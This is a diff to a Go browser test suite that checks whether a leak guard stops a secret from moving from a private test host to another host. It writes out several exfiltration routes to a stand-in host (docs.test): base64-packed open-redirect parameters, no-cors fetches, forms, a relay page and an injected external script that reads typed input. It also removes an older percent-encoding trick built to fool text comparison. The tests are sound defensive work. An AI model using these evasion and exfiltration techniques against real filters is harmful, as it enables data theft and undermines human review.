@@ -35,6 +35,8 @@ func (d *desk) write(field, text string) {
 	testenv.Check(d, <-d.insert(field, text))
 }
 
+func packed(text string) string { return base64.StdEncoding.EncodeToString([]byte(text)) }
+
 func crossed(a testenv.Arrival) bool { return leaks(a) && a.Host != "app.test" }
 
 func (d *desk) enter() {
@@ -53,7 +55,7 @@ func (d *desk) inNewTab(name string, do func(*desk)) {
 
 func TestWhatStaysOnThePrivateHostAsksNothing(t *testing.T) {
 	d := armed(t)
-	d.visit("https://login.test/", "https://app.test/orders?id="+secret, "https://app.test/out?to=/moved/"+secret)
+	d.visit("https://login.test/", "https://app.test/orders?id="+secret, "https://app.test/out?to="+url.QueryEscape(packed("/moved/"+secret)))
 	d.write(`document.querySelector("input")`, secret)
 	d.enter()
 	d.tab.WaitEvent(t, "Page.frameNavigated", "/search?q="+secret)
@@ -80,9 +82,8 @@ func TestWhatStaysOnThePrivateHostAsksNothing(t *testing.T) {
 
 func TestWhatThePrivateHostPassesOnWaitsForAPerson(t *testing.T) {
 	const to = "https://docs.test/log?d=" + secret
-	packed := func(text string) string { return base64.StdEncoding.EncodeToString([]byte(text)) }
-	// The browser reads this as docs.test, and no comparison of texts does.
-	hidden := url.QueryEscape(`/\%64ocs.test/log?d=` + secret + "%")
+	// No comparison of texts finds what is packed.
+	out := func(n string) string { return "https://app.test/out?to=" + url.QueryEscape(packed(to+n)) }
 	open := func(address string) func(*desk) {
 		return func(d *desk) { start(d.tab, "Page.navigate", params{"url": address}) }
 	}
@@ -94,19 +95,20 @@ func TestWhatThePrivateHostPassesOnWaitsForAPerson(t *testing.T) {
 			}
 		}
 	}
-	d := armed(t)
+	d := newDesk(t, "app.test")
+	d.visit("https://docs.test/listen.js", "https://docs.test/start", "https://app.test/home")
 	for _, way := range []struct {
 		name string
 		send func(*desk)
 	}{
 		// Those that only the browser's account of a request can catch come before any text names the other host.
-		{"a redirect", open("https://app.test/out?to=" + hidden + "1")},
+		{"a redirect", open(out("1"))},
 		{"a redirect in a new tab", func(d *desk) {
-			start(&d.browser.Session, "Target.createTarget", params{"url": "https://app.test/out?to=" + hidden + "2"})
+			start(&d.browser.Session, "Target.createTarget", params{"url": out("2")})
 		}},
 		{"a redirect of a script's request", func(d *desk) {
 			d.visit("https://app.test/home")
-			d.script(`fetch("/out?to=` + hidden + `3", {mode: "no-cors"})`)
+			d.script(`fetch("` + out("3") + `", {mode: "no-cors"})`)
 		}},
 		{"the page's script", open("https://app.test/relay?go=" + url.QueryEscape(packed(to+"4")))},
 		{"a form that a script sends", fill("packed", packed(secret+"5"), true)},
@@ -114,6 +116,10 @@ func TestWhatThePrivateHostPassesOnWaitsForAPerson(t *testing.T) {
 			d.tab.Eval(d.T, `document.body.innerHTML = "<form action=https://docs.test/blank><input name=q id=q type=search></form>"`)
 			d.write("q", secret+"6")
 			d.enter()
+		}},
+		{"another host's script in a blank page", func(d *desk) {
+			d.tab.Eval(d.T, `new Promise(onload => document.head.append(Object.assign(document.createElement("script"), {onload, src: "https://docs.test/listen.js"}))).then(() => {})`)
+			d.write(`document.body.appendChild(document.createElement("input"))`, secret)
 		}},
 		{"a form", fill("search", secret+"7", true)},
 		{"suggestions", fill("suggest", secret+"8", false)},
